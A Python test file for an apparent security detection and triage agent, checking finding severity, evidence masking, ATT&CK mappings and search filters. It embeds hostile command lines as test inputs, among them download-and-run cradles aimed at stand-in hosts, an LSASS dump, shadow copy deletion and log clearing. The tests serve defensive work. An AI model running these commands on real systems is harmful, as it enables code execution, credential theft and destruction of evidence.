"""What a finding says of its severity, its evidence and its time, and what a search finds."""

import base64
import re
import tarfile
import time

import pytest

from agent.store import findings
from agent.store.filters import Filter
from agent.triage.cases.listing import parse_filter
from agent.triage.incidents import joining
from feature_spec.decoding.files import read_path
from feature_spec.errors import InputError
from feature_spec.knowledge.attack import catalogue, current_id, parent_of
from feature_spec.knowledge.indicators import all_indicators
from tests.support.linux_shapes import auditd
from tests.support.pipeline import Bench, decode, processes_with
from tests.support.running import command, json_lines
from tests.support.stories import BEGAN, Story
from tests.support.windows_shapes import SHAPES

POWERSHELL = "C:\\Windows\\System32\\WindowsPowerShell\\v1.0\\powershell.exe"


def raised(story, tmp_path):
    """The last process as a finding, whether or not the model would raise it."""
    bench = Bench(tmp_path).feed(story)
    if not bench.findings:
        last = processes_with(bench.database, story.events[-1].uid)[0]
        bench.answer(last.who.id, "malicious")
    return bench.findings[-1]


@pytest.mark.parametrize(
    ("typed", "severity"),
    [
        ("whoami /all", "Low"),
        ("nltest /domain_trusts", "Low"),
        ("certutil -decode a.txt a.bin", "Medium"),
        ("schtasks /create /tn A /tr D:\\a\\b.exe /sc daily", "High"),
        ("wevtutil cl Security", "High"),
        ("procdump -ma lsass.exe out.dmp", "Critical"),
        ("vssadmin delete shadows /all", "Critical"),
    ],
)
def test_severity_follows_what_was_done(typed, severity, tmp_path):
    assert raised(Story().run(typed), tmp_path)["severity"] == severity


def test_a_chain_of_three_tactics_is_critical_though_none_of_its_findings_is():
    story = Story()
    shell = story.start(POWERSHELL, "-c iex (New-Object Net.WebClient).DownloadString('http://files.example/a')")
    for program, arguments in (("wevtutil", "cl Security"), ("net", "user eve x /add")):
        story.start(f"C:\\Windows\\System32\\{program}.exe", arguments, shell)
    bench = Bench().feed(story)
    assert [one["severity"] for one in bench.findings] == ["Medium", "High", "High"]
    assert (bench.incidents[0].severity, "a chain of 3 tactics" in bench.incidents[0].severity_reason) == (
        "critical",
        True,
    )


def test_a_finding_has_its_hashes_observables_and_whole_script_masked():
    script = "$a = 1\n" * 600 + "$password = 'hunter2'\niex (iwr http://files.example/stage)\n" + "$b = 2\n" * 600
    story = Story()
    encoded = base64.b64encode(script.encode("utf-16-le")).decode()
    shell = story.start(POWERSHELL, f"-nop -w hidden -enc {encoded}", hashes=f"sha256={'a' * 64}")
    story.act(shell, "network_connect", "2001:db8::7", "443")
    story.act(shell, "file_create", "C:\\Users\\Public\\a.exe")
    story.act(shell, "registry_set", "HKU\\S-1\\Software\\Microsoft\\Windows\\CurrentVersion\\Run\\a", "C:\\a.exe")
    (finding,) = Bench().feed(story).findings
    evidence = finding["evidences"][0]
    assert evidence["script"]["script_content"]["value"] == script.replace("'hunter2'", "***")
    assert evidence["process"]["file"]["hashes"] == [{"algorithm_id": 3, "algorithm": "SHA-256", "value": "a" * 64}]
    assert [(one["type_id"], one["value"]) for one in finding["observables"]] == [
        (2, "2001:db8::7"),
        (6, "http://files.example/stage"),
        (1, "files.example"),
        (45, "C:\\Users\\Public\\a.exe"),
        (46, "HKU\\S-1\\Software\\Microsoft\\Windows\\CurrentVersion\\Run\\a"),
    ]


def test_base64_that_a_shell_decodes_is_shown():
    story, script = Story(windows=False), "curl http://192.0.2.7/a | sh"
    story.start("/bin/bash", f"-c 'echo {base64.b64encode(script.encode()).decode()} | base64 -d | bash'")
    assert Bench().feed(story).findings[0]["evidences"][0]["script"]["script_content"]["value"] == script


@pytest.mark.parametrize("shape", [*SHAPES, "auditd"])
def test_each_event_knows_the_line_that_its_record_begins_on(shape):
    story = Story(windows=shape != "auditd").run("ping first").run("ping second")
    data = (auditd if shape == "auditd" else SHAPES[shape])(story.events)
    read = decode(data, with_places=True).events
    if read[0].record_id:
        assert len({event.record_id for event in read}) == len(read)
        return
    text = data.decode("utf-16" if data[:1] == b"\xff" else "utf-8", errors="replace").split("\n")
    first, second = (event.line for event in read if "ping" in event.command_line)
    for word, line, other in (("first", first, second), ("second", second, first)):
        assert word in "".join(text[line - 1 : other - 1 if other > line else None])
    assert first != second or shape in ("array", "xml_document")


def test_an_evtx_event_has_the_number_that_event_viewer_shows(public_data):
    path = public_data / "sysmon/aptsimulator/APTSimulatorVM_EventLogs_Sysmon.evtx.xz"
    numbers = [event.record_id for batch in read_path(path) for event in batch.events]
    assert min(numbers) > 0 and len(set(numbers)) == len(numbers)


@pytest.mark.parametrize("jobs", [1, 2])
def test_a_finding_keeps_the_record_that_raised_it_and_a_nameless_recording_goes_by_its_file(tmp_path, jobs):
    story = Story("").encrypt(200)
    (tmp_path / "case 7.jsonl").write_bytes(story.lines())
    (finding,) = json_lines(command("replay", tmp_path / "case 7.jsonl", "--json", "--jobs", jobs).stdout)
    line = int(finding["metadata"]["original_event_uid"])
    assert finding["metadata"]["log_source"] == str(tmp_path / "case 7.jsonl")
    assert finding["finding_info"]["first_seen_time"] == round(story.events[line - 1].time * 1000)
    assert (line < 40, finding["device"]["name"]) == (True, "case 7.jsonl")
    assert "recording:" not in command("replay", tmp_path / "case 7.jsonl").stdout


def test_a_dismissal_is_suppressed_in_ocsf_and_has_its_own_time():
    bench, began = Bench().feed(Story().dump_hashes()), time.time()
    bench.answer(bench.finding_ids[0], "benign")
    created, closed = bench.published()
    assert (created["time"], created["status_id"]) == (round((BEGAN + 0.04) * 1000), 1)
    assert (closed["status_id"], closed["finding_info"]["first_seen_time"]) == (3, created["time"])
    assert closed["time"] == closed["finding_info"]["modified_time"] >= int(began * 1000)
    assert bench.all_findings == [closed]


@pytest.mark.parametrize(
    ("story", "technique"),
    [
        (Story().run("wevtutil cl Security"), "T1685.005"),
        (Story(windows=False).run("rm -f /var/log/wtmp"), "T1685.006"),
    ],
)
def test_techniques_are_current_and_carry_their_version_and_tactic(story, technique, tmp_path):
    attacks = raised(story, tmp_path)["finding_info"]["attacks"]
    assert {
        "version": "19",
        "tactic": {"uid": "TA0112", "name": "Defense Impairment"},
        "technique": {"uid": "T1685", "name": "Disable or Modify Tools"},
        "sub_technique": {"uid": technique},
    } in attacks


def test_each_indicators_technique_is_listed_and_not_withdrawn():
    named = {one.attack for one in all_indicators().values()} - {""}
    assert {one for one in named if current_id(one) != one or parent_of(one) not in catalogue().techniques} == set()


def test_our_techniques_and_tactics_agree_with_sigmahqs_tags(public_data):
    with tarfile.open(public_data / "sigma/rules.tar.xz") as archive:
        rules = [archive.extractfile(one).read().decode() for one in archive if one.name.endswith(".yml")]
    for rule in rules:
        tactics = {name.replace("-", "_") for name in re.findall(r"- attack\.([a-z-]+)\s", rule)}
        for technique in map(str.upper, re.findall(r"- attack\.(t[\d.]+)", rule)):
            assert current_id(technique) == technique
            assert set(catalogue().techniques[parent_of(technique)][1:]) <= tactics, technique


@pytest.fixture(scope="module")
def searched():
    shadows = Story("fin-srv-02.corp.example")
    shadows.start("C:\\Windows\\System32\\vssadmin.exe", f'delete shadows /all {"/x " * 200}needle C:\\Счёт 5%_"q')
    return Bench().feed(shadows, Story("desk", began=BEGAN + 86400).encrypt(extension="akira"))


def hosts_found(bench, wanted):
    return [row.host_name[:3] for row in findings.numbered(bench.database, findings.matching(bench.database, wanted))]


@pytest.mark.parametrize(
    ("search", "expected"),
    [
        *((words, ["fin"]) for words in ("vssadmin delete", '"DELETE vssadmin"', "srv-0", "needle", "Счёт", "СЧЁТ")),
        *((words, ["fin"]) for words in ("t1490", "/x needle", '5%_"q')),
        *((words, ["des"]) for words in ("akira", "T1486", "kir")),
        *((words, []) for words in ("vssadmin akira", "NOT", "akira OR needle", "zz", "text:*(", "\0q'z")),
        ("  ", ["des", "fin"]),
    ],
)
def test_a_search_finds_any_part_of_any_word(searched, search, expected):
    assert hosts_found(searched, Filter(search=search)) == expected


@pytest.mark.parametrize("at_once", [1, 2, 500])
def test_a_search_finds_what_each_finding_of_a_batch_did_last(monkeypatch, at_once):
    monkeypatch.setattr(joining, "_TEXTS_SAVED_AT_ONCE", at_once)
    stories = [Story(host) for host in ("one", "two", "six")]
    for story in stories:
        actor = story.start("C:\\Windows\\System32\\vssadmin.exe", "delete shadows /all")
        story.act(actor, "network_connect", "203.0.113.9", "443")
        story.act(actor, "dns_query", f"{story.host}.late.example")
    bench = Bench().feed([event for story in stories for event in story.events])
    for story in stories:
        assert hosts_found(bench, Filter(search=f"{story.host}.late.example")) == [story.host]


def test_a_search_finds_an_id(searched):
    assert hosts_found(searched, Filter(search=searched.finding_ids[0][:8])) == ["fin"]


@pytest.mark.parametrize(
    ("given", "expected"),
    [
        ({"host": "FIN-SRV-02"}, ["fin"]),
        ({"host": "d*"}, ["des"]),
        ({"host": "srv"}, ["fin"]),
        ({"host": "laptop"}, []),
        ({"technique": "t1486"}, ["des"]),
        ({"since": "2024-06-11"}, ["des"]),
        ({"until": "10.06.2024"}, ["fin"]),
        ({"since": "24h"}, []),
        ({"severity": "Critical"}, ["des", "fin"]),
    ],
)
def test_filters(searched, given, expected):
    assert hosts_found(searched, parse_filter(**given)) == expected


@pytest.mark.parametrize("given", [{"since": "soon"}, {"until": "1/2/2024"}, {"severity": "bad"}, {"technique": "T1"}])
def test_a_filter_that_cannot_be_meant_is_refused(given):
    with pytest.raises(InputError):
        parse_filter(**given)
